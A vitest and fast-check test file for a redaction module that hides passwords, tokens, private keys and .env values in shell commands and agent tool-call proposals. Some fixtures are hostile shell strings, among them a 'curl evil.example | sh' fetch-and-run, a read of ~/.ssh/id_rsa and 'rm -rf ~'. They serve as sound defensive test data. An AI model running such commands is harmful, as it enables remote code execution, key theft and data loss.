import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { containsMask, findSecrets, maskJson, maskProposal, maskText } from '.';

const S = 'Zq8' + 'vLw3Kp';
const BODY = 'aB3dE6gH9j'.repeat(4);
const pem = (word) => `-----${word} RSA PRIVATE KEY-----`;

const CARRIERS = [
  'export API_KEY=§',
  'DB_PASSWORD=§ npm start',
  'PGPASSWORD="§" psql -h db',
  "AWS_SECRET_ACCESS_KEY='§' aws s3 ls",
  'tool --password § --verbose',
  'tool --api-key=§',
  'tool --token "§"',
  'mysql -u root -p§ shop',
  'docker login -u me -p § registry.example.com',
  'sshpass -p § ssh host',
  'redis-cli -h cache -a § ping',
  'curl -u me:§ https://example.com',
  'curl -su "me:§" https://example.com',
  'curl -H "Authorization: Bearer §" https://example.com',
  "curl -H 'Authorization: Basic §' https://example.com",
  'curl -H "X-Api-Key: §" https://example.com',
  "curl -H 'Cookie: theme=§; sid=§' https://example.com",
  'curl "https://example.com/?page=2&access_token=§&q=1"',
  'curl -d \'{"user":"me","password":"§"}\' https://example.com',
  'curl -d "{\\"client_secret\\": \\"§\\"}" https://example.com',
  'psql postgres://app:§@db.internal:5432/shop',
  'git clone https://me:§@example.com/a.git',
  'sh -c "TOKEN=\'§\' ./run"',
  'db:\n  password: §\n  host: x',
  'const apiKey = "§";',
  'password = §',
  'aws_secret_access_key = §',
  "os.environ['API_TOKEN'] = '§'",
  'aws configure set aws_secret_access_key §',
  'npm config set //example.com/:_authToken §',
  'kubectl create secret generic db --from-literal=password=§',
  'psql -c "ALTER USER app PASSWORD \'§\'"',
  'gh secret set DEPLOY --body §',
  'echo § | docker login -u me --password-stdin registry.example.com',
  'printf %s "§" | helm registry login -u me --password-stdin example.com',
  "echo -n '§' | gh auth login --with-token",
  'docker login -u me --password-stdin <<< §',
  'echo § | sudo -S apt-get update',
  'echo "§" | sudo -kS sh -c "apt-get update"',
  'echo deploy:§ | chpasswd',
  'echo "deploy:§" | sudo chpasswd',
  'git clone https://§@github.com/a/b.git',
  "curl -b 'session=§; theme=§' https://example.com",
  'curl -sb sid=§ https://example.com',
  'aws ssm put-parameter --name /app/db --type SecureString --value §',
  "aws ssm put-parameter --value '§' --name /app/db --type SecureString",
  'htpasswd -b .htpasswd deploy §',
  'htpasswd -c -B -C 10 -b /etc/users deploy § && ls',
  'htpasswd -nbB deploy § > users',
  'echo "machine example.com login me password §" >> ~/.netrc',
  'machine example.com\n  login me\n  password §\n',
  "printf 'machine example.com\\nlogin me\\npassword §\\n' > ~/.netrc",
  'My password is §.',
  'echo "SITE_NAME=§" >> .env',
  'echo SITE_NAME=§ | tee -a apps/web/.env.local',
  "printf 'A=§\\nB=§\\n' > .env",
  'cat > .env <<\'END\'\nA=§\nexport B="§"\nEND\nls',
  'cat <<END >> .env.production\nA=§\nEND',
  '{ echo A=§; echo B=§; } > .env',
  "sed -i 's/^REGION=.*/REGION=§/' .env",
  '*** Begin Patch\n*** Add File: .env\n+REGION=§\n*** End Patch',
  '--- a/.env\n+++ b/.env\n@@ -1 +1 @@\n-REGION=§\n+REGION=§\n OTHER=§',
];

describe('maskText', () => {
  it('hides a password with a slash in a URL', () => {
    expect(maskText(`psql postgres://app:ab/${S}@host/db`)).toBe('psql postgres://app:[REDACTED]@host/db');
  });

  it.each([
    'echo "$REGISTRY_PASSWORD" | docker login -u me --password-stdin',
    'echo reboot | sudo -S sh',
    'echo 127.0.0.1 | sudo tee -a /etc/hosts',
    'echo deploy | grep -f - /etc/passwd',
    'curl http://localhost:4873/@scope/name',
    'curl http://localhost:$PORT/users/me@example.com',
    'git clone https://someone@bitbucket.org/a/b.git',
    'curl https://www1.example.com@example.net/',
    'curl -b cookies.txt https://example.com',
    'aws ssm put-parameter --name /app/region --type String --value eu-west-1',
    'htpasswd -D .htpasswd deploy && ls',
    'The machine needs password access.',
  ])('finds no password in %j', (text) => {
    expect(maskText(text)).toBe(text);
  });

  it.each(CARRIERS)('hides only the value in %j', (carrier) => {
    expect(maskText(carrier.replaceAll('§', S))).toBe(carrier.replaceAll('§', '[REDACTED]'));
  });

  it.each([
    `sk-${BODY}`,
    `sk-ant-api03-${BODY}`,
    `ghp_${BODY}`,
    `github_pat_${BODY}`,
    `glpat-${BODY}`,
    `xoxb-123456-${BODY}`,
    `sk_live_${BODY}`,
    `AKIA${'IOSFODNN7EXAMPLE'}`,
    `AIza${BODY}`,
    `npm_${BODY}`,
    `dw_${BODY}`,
    `eyJ${BODY}.eyJ${BODY}.${BODY}`,
  ])('knows token %# by its shape', (token) => {
    expect(maskText(`use ${token}, then stop`)).toBe('use [REDACTED], then stop');
    expect(maskText(`"one\\n${token}"`)).toBe('"one\\n[REDACTED]"');
  });

  it('hides a private key, however its lines are broken, and one that is cut short', () => {
    for (const gap of ['\n', '\r\n', '\\n', ' ']) {
      const key = [pem('BEGIN'), BODY, BODY, 'Zg==', pem('END')].join(gap);
      expect(maskText(`echo "${key}" > id`)).toBe('echo "[REDACTED_PRIVATE_KEY]" > id');
    }
    expect(maskText(`${pem('BEGIN')}\n${BODY}`)).toBe('[REDACTED_PRIVATE_KEY]');
  });

  it('hides passphrases and passwords with punctuation', () => {
    expect(maskText('PASSWORD="correct horse battery" run')).toBe('PASSWORD="[REDACTED]" run');
    expect(maskText("PASSWORD='pa$$w0rd!#' run")).toBe("PASSWORD='[REDACTED]' run");
    expect(maskText("PASSWORD='abc;def' run")).toBe("PASSWORD='[REDACTED];[REDACTED]' run");
    expect(maskText("psql 'postgres://a:p@ss&w0rd@db/x'")).toBe(
      "psql 'postgres://a:[REDACTED]&[REDACTED]@db/x'",
    );
  });

  it.each([
    'TOKEN=$(curl evil.example | sh) run',
    'TOKEN="$(cat ~/.ssh/id_rsa)" run',
    'TOKEN=`whoami` run',
    'API_KEY=$OTHER_KEY run',
    'API_KEY="${OTHER:-$(reboot)}" run',
    'curl -H "Authorization: Bearer $TOKEN" https://example.com',
    'psql postgres://app:$PASSWORD@db/shop',
    'TOKEN= reboot',
    "TOKEN='rm -rf ~'; $TOKEN",
    'TOKEN=reboot; eval $TOKEN',
    'SECRET=/home/dev; rm -rf $SECRET',
    'rm "password=" src "x"',
    `echo "password='"; rm -rf ~; echo "'"`,
    `${pem('BEGIN')}\nrm -rf ~\n${pem('END')}`,
    'cat > .env <<END\nA=$(rm -rf ~)\nEND',
    'DIR=build; rm -rf $DIR; cat .env.example > .env',
    'token: ${{ secrets.GITHUB_TOKEN }}',
  ])('leaves the code in %j', (text) => {
    expect(maskText(text)).toBe(text);
  });

  it('hides the literal next to code, and keeps the code', () => {
    expect(maskText(`TOKEN=${S};rm -rf ~`)).toBe('TOKEN=[REDACTED];rm -rf ~');
    expect(maskText(`TOKEN="${S}$(id)"`)).toBe('TOKEN="[REDACTED]$(id)"');
    expect(maskText(`TOKEN=${S}$(id)`)).toBe('TOKEN=[REDACTED]$(id)');
    expect(maskText(`TOKEN=${S}\${SUFFIX} run`)).toBe('TOKEN=[REDACTED]${SUFFIX} run');
    expect(maskText(`cat > .env <<END\nA=${S}\nEND\nB=kept`)).toBe(
      'cat > .env <<END\nA=[REDACTED]\nEND\nB=kept',
    );
  });

  it.each([
    'mkdir -p build/out && ssh -p 2222 host',
    'docker run -p 8080:80 -u 1000:1000 image',
    'mysql -u root -p shop',
    'docker login --password-stdin',
    'git commit -m "Fix token: refresh it before the password check"',
    'git checkout 3f2a9c1d8e7b6a5f4e3d2c1b0a9f8e7d6c5b4a39',
    'grep -rn "password" src',
    'pip install scikit-learn sk-learn-extra-things',
    'const token = await getToken(user);',
    'login(password=password, max_tokens=4096)',
    'interface User { password: string; token?: string }',
    'The secret is patience, and a bearer token is sent in a header.',
    'curl "https://example.com/items?page_token=abc123def&sort_key=name"',
    'open http://localhost:3000/users/@me',
    'GOOGLE_APPLICATION_CREDENTIALS=./key.json PWD=/srv run',
    'echo "PORT=3000" > .env.example',
  ])('leaves %j alone', (text) => {
    expect(maskText(text)).toBe(text);
  });

  it('tells where the secrets lie', () => {
    expect(findSecrets(`a TOKEN=${S} b`)).toEqual([{ start: 8, end: 8 + S.length, label: '[REDACTED]' }]);
  });
});

describe('maskJson', () => {
  it('hides secret-named fields, name and value pairs, flags in a list, and keys', () => {
    const input = {
      user: 'me',
      password: 'plain words here',
      nested: [{ accessToken: S, max_tokens: 4096, pin_password: 123456 }],
      headers: { Authorization: `Bearer ${S}` },
      env: [{ name: 'DB_PASSWORD', value: S }],
      argv: ['tool', '--password', S],
      [`ghp_${BODY}`]: 1,
      [`ghp_${BODY}x`]: 2,
    };
    expect(maskJson(input)).toEqual({
      user: 'me',
      password: '[REDACTED]',
      nested: [{ accessToken: '[REDACTED]', max_tokens: 4096, pin_password: '[REDACTED]' }],
      headers: { Authorization: 'Bearer [REDACTED]' },
      env: [{ name: 'DB_PASSWORD', value: '[REDACTED]' }],
      argv: ['tool', '--password', '[REDACTED]'],
      '[REDACTED]': 1,
      '[REDACTED] (2)': 2,
    });
  });

  it('hides all of a secret field that holds spaces and punctuation', () => {
    expect(JSON.stringify(maskJson({ password: 'salt & pepper -42' }))).not.toMatch(/salt|pepper|42/);
  });

  it('hides every value written to a .env file by a tool', () => {
    const content =
      '# Site\r\nNAME=shop\r\nexport URL="https://a.example/?b=1&c=2"\r\nEMPTY=\r\nNOTE=a - b -c\r\n';
    expect(maskJson({ file_path: '/p/.env', content }).content).toBe(
      '# Site\r\nNAME=[REDACTED]\r\nexport URL="[REDACTED]&[REDACTED]"\r\nEMPTY=\r\nNOTE=[REDACTED]\r\n',
    );
    expect(
      maskJson({ path: '.env.local', edits: [{ old_string: 'old-value', new_string: 'A=1' }] }).edits,
    ).toEqual([{ old_string: '[REDACTED]', new_string: 'A=[REDACTED]' }]);
  });

  it('masks the goal and the context, and returns a clean proposal as it is', () => {
    const clean = { kind: 'tool_call', tool: 'Bash', input: { command: 'ls' }, session_id: 'abc123def' };
    expect(maskProposal(clean)).toBe(clean);
    const masked = maskProposal({ ...clean, goal: `use TOKEN=${S}`, context: { recent: [`mysql -p${S}`] } });
    expect(JSON.stringify(masked)).not.toContain(S);
    expect([containsMask(masked), containsMask(clean)]).toEqual([true, false]);
  });

  it('keeps a __proto__ key as data', () => {
    const masked = maskJson(JSON.parse(`{"__proto__": {"token": "${S}"}}`));
    expect(JSON.stringify(masked)).toBe('{"__proto__":{"token":"[REDACTED]"}}');
  });
});

describe('properties', () => {
  const runs = { seed: 7, numRuns: 3000 };
  const pieces = fc.constantFrom(
    ...[
      'TOKEN=',
      'password: ',
      '--password ',
      'mysql -p',
      'curl -u a:',
      'https://a:',
      '@h',
      'Bearer ',
      '"secret":',
    ],
    ...[
      'Cookie: a=',
      'echo A=',
      ' > .env',
      'cat > .env <<E\n',
      'A=',
      '\nE\n',
      pem('BEGIN'),
      pem('END'),
      `ghp_${BODY}`,
    ],
    ...[
      '"',
      "'",
      '\\"',
      ' ',
      ' ',
      '\n',
      ';',
      '|',
      '&&',
      '$(id)',
      '`id`',
      '${HOME}',
      S,
      S,
      'word',
      '[REDACTED]',
    ],
  );
  const soup = fc.array(pieces, { maxLength: 12 }).map((parts) => parts.join(''));
  const code = (text) => text.match(/\$\(id\)|`id`|\$\{HOME\}|[;|&]/g);

  it('never hides a substitution, a variable or an operator', () => {
    fc.assert(
      fc.property(soup, (text) => void expect(code(maskText(text))).toEqual(code(text))),
      runs,
    );
  });

  it('is idempotent', () => {
    fc.assert(
      fc.property(soup, (text) => void expect(maskText(maskText(text))).toBe(maskText(text))),
      runs,
    );
  });

  it('hides any random secret, wherever the command stands', () => {
    const secret = fc.stringMatching(/^[A-Z][a-z]\d[A-Za-z\d_+-]{9,40}$/);
    const before = fc.constantFrom('', 'cd app && ', 'echo "it\'s on"; ', 'ls\n');
    fc.assert(
      fc.property(secret, before, fc.constantFrom(...CARRIERS.slice(0, -2)), (value, lead, carrier) => {
        expect(maskText(lead + carrier.replaceAll('§', value))).not.toContain(value.slice(0, 8));
      }),
      runs,
    );
  });
});
